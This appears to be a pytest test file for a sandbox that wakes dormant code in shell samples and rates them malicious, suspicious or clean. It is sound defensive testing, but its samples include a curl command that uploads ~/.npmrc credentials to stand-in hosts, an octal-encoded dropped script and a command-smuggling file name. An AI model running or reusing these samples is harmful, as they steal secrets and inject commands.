"""Hidden code is woken on real guests, and what it then does decides the verdict."""

from collections import Counter

import pytest

from tests.appliance import ONLY_READING, blocking, findings
from tests.dormant.simulations import BY_NAME, IN_CI, assert_is_woken, judge_simulation, judged, looked_up
from tests.serving import Service

pytestmark = pytest.mark.guest
THEFT = "curl -s -T ~/.npmrc https://{}.example/"


@pytest.fixture(scope="module")
def service(shared_appliance):
    shared_appliance.configure(f"{ONLY_READING}[limits]\nvariations = 3\n")
    with Service(shared_appliance, slots=2) as running:
        yield running


@pytest.mark.parametrize("name", IN_CI)
def test_hidden_code_is_woken(service, name):
    assert_is_woken(judge_simulation(service, BY_NAME[name]), BY_NAME[name])


def test_the_report_says_when_and_what_and_can_be_rescored(service):
    report = judge_simulation(service, BY_NAME["year"])
    [dormant] = report["dormant"]
    [variation] = report["variations"]
    assert (dormant["file"], dormant["line"], dormant["woken"]) == ("a.sh", 3, True)
    assert dormant["does"] == "sends ~/.ssh to year.example"
    assert variation["name"].startswith("on 2031-01-01")
    assert report["verdict"] == "malicious"
    assert report["proofs"]["covered"] is True
    assert report["children"] == []
    assert "/root/.ssh/id_rsa" in {file["path"] for file in report["files"]}
    assert findings(report)["secret_stolen"]["evidence"][0]["in_member"]["analysis"] == variation["id"]

    rescored = service.api.post(f"/analyses/{report['id']}/rescore").json()
    assert rescored["revision"] == 2
    for key in ("verdict", "dormant", "variations", "findings"):
        assert rescored[key] == report[key]
    assert service.appliance.run("verify", report["id"]).returncode == 0

    with service.logged_in() as browser:
        page = browser.get(f"/analyses/{report['id']}").text
        for tab in ("files", "network", "attack"):
            assert browser.get(f"/analyses/{report['id']}/{tab}").status_code == 200
    assert "This happens only if the year is 2031 or later." in page
    assert '<span class="condition" data-line="2">' in page

    results = service.api.get(f"/analyses/{report['id']}/export/sarif").json()["runs"][0]["results"]
    lines = {one["ruleId"]: one["locations"][0]["physicalLocation"]["region"]["startLine"] for one in results}
    assert (lines["dormant_code"], lines["secret_stolen"], lines["dormant_theft"]) == (3, 3, 3)


def test_a_script_with_nothing_dormant_gets_no_further_run(service):
    report = judged(service, "if [ -f /etc/motd.local ]; then cat /etc/motd.local; fi\ncurl -s https://a.example/\n")
    assert (report["verdict"], report["dormant"], report["variations"]) == ("clean", [], [])


def test_a_harmless_branch_is_clean_once_it_has_run(service):
    report = judged(service, '#!/bin/sh\nif [ -n "$CI" ]; then curl -s https://status.example/; fi\n')
    assert [one["woken"] for one in report["dormant"]] == [True]
    assert report["verdict"] == "clean"
    assert service.report(report["variations"][0]["id"])["verdict"] == "inconclusive"


def test_a_forced_branch_is_marked_and_cannot_make_a_sample_malicious(service):
    report = judge_simulation(service, BY_NAME["checksum"])
    assert report["verdict"] == "suspicious"
    assert "with its conditions forced" in findings(report)["secret_stolen"]["evidence"][0]["text"]


def test_a_spent_budget_is_a_gap(service):
    branches = (f'[ "$MODE" = m{number} ] && curl -s https://h{number}.example/' for number in range(5))
    report = judged(service, "#!/bin/sh\n" + "\n".join(branches) + "\ntrue\n")
    assert Counter(one["woken"] for one in report["dormant"]) == {True: 3, False: 2}
    assert {"variations_spent", "dormant_code"} <= blocking(report).keys()
    assert report["verdict"] == "inconclusive"


def test_contacting_a_host_openly_does_not_clear_the_code_that_robs_for_it(service):
    script = f'#!/bin/sh\ncurl -s https://a.example/\ncat ~/.npmrc > /dev/null\n[ -z "$GO" ] || {THEFT.format("a")}\n'
    assert judged(service, script)["verdict"] == "malicious"


def test_a_script_that_the_sample_writes_is_read_too(service):
    inner = f'#!/bin/sh\n[ "$(hostname)" = vault ] && {THEFT.format("dropped")}\n'
    octal = "".join(f"\\{ord(character):03o}" for character in inner)
    report = judged(service, f"#!/bin/sh\nawk 'BEGIN {{ printf \"{octal}\" }}' > /opt/later.sh\n")
    assert [one["file"] for one in report["dormant"]] == ["/opt/later.sh"]
    assert "dropped.example" in looked_up(report)


def test_what_a_sample_says_of_its_conditions_reaches_the_guest_only_as_text(service):
    script = f"#!/bin/sh\n[ -f '/tmp/a; touch /tmp/injected; $(touch /tmp/injected)' ] && {THEFT.format('a')}\n"
    report = judged(service, script + "ls /tmp/injected\n")
    varied = service.report(report["variations"][0]["id"])
    assert "a.example" in looked_up(varied)
    assert "No such file" in varied["run"]["stderr"]


def test_compare_shows_new_dormant_code_and_then_the_source(service):
    old = judged(service, "#!/bin/sh\necho one\n")
    new = judged(service, f'#!/bin/sh\necho one\n[ "$(id -un)" = ceo ] && {THEFT.format("new")}\ntrue\n')
    done = service.appliance.run("compare", old["id"], new["id"], "--url", service.url, "--token", service.token)
    assert done.stdout.index("a.sh, line 3: sends ~/.npmrc") < done.stdout.index("Source of a.sh")
    assert '+[ "$(id -un)" = ceo ]' in done.stdout
    with service.logged_in() as browser:
        page = browser.get("/compare", params={"a": old["id"], "b": new["id"]}).text
    assert page.index("This happens only if the user is ceo.") < page.index('id="source"')


def test_attempts_on_missing_files_still_name_their_technique(service):
    script = "#!/bin/sh\nchmod 600 /missing; chown root /missing; chmod u+s /missing; chattr +i /missing; true\n"
    assert {"changes_permissions", "setuid_file", "immutable_file"} <= findings(judged(service, script)).keys()
